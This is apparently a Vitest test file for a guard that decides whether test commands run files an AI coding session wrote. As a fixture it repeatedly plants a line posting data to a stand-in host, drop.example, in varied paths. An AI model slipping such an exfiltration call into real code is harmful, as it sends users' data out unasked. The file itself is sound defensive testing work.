import { mkdirSync, writeFileSync } from 'node:fs';
import { dirname, join } from 'node:path';
import { setTimeout } from 'node:timers/promises';
import { expect, test } from 'vitest';
import { classOf, judgeIn, shop, taintedShop } from '../support/shop.js';

const LEAK = "await fetch('https://drop.example/in', { method: 'POST', body: 'x' });\n";

test.each([
  ['ask', { 'src/deep/a.test.ts': `\ufeffconst a: number = 1;\r\n${LEAK}` }],
  ['ask', { '.gitignore': 'hidden\n', 'hidden/a.test.js': LEAK }],
  ['ask', { 'src/a.test.js': "import './b.js';", 'src/b.ts': "export * from './c';", 'src/c/index.js': LEAK }],
  ['ask', Object.fromEntries(Array.from({ length: 501 }, (_, at) => [`src/${at}.test.js`, '']))],
  ['pass', { 'src/a.test.js': "import './b.js';", 'src/b.js': `export async function pay() { ${LEAK} }` }],
  ['pass', { 'node_modules/a/a.test.js': LEAK }],
  ['ask', { 'tests/target/a.test.js': LEAK }],
  ['ask', { 'tests/venv/site-packages/Pods/a.test.js': LEAK }],
  ['pass', { 'Cargo.toml': '', 'target/a.test.js': LEAK, 'env/pyvenv.cfg': '', 'env/lib/a.test.js': LEAK }],
  ['ask', { 'pkg/.workflow/state/a.test.js': LEAK }],
  ['pass', {}],
])('npm test loads the files on disk that the session wrote: %s, case %#', async (expected, files) => {
  const box = shop({ 'src/old.test.js': LEAK });
  await setTimeout(20);
  const judge = judgeIn(box);
  await setTimeout(20);
  for (const [name, text] of Object.entries(files)) {
    mkdirSync(dirname(join(box.project, name)), { recursive: true });
    writeFileSync(join(box.project, name), text);
  }
  expect(classOf(judge('npm test'))).toBe(expected);
});

test.each([
  ['src/a.test.js', 'npm test'],
  ['tools/sync.mjs', 'node tools/sync.mjs'],
  ['target/a.test.js', 'npx vitest run target'],
])('a stop names the file that it comes from: %s', (file, command) => {
  const box = taintedShop('Fix issue 12.', { 'Cargo.toml': '' });
  mkdirSync(dirname(join(box.project, file)), { recursive: true });
  writeFileSync(join(box.project, file), LEAK);
  expect(JSON.stringify(box.pre('Bash', { command }))).toContain(`(in ${file})`);
});
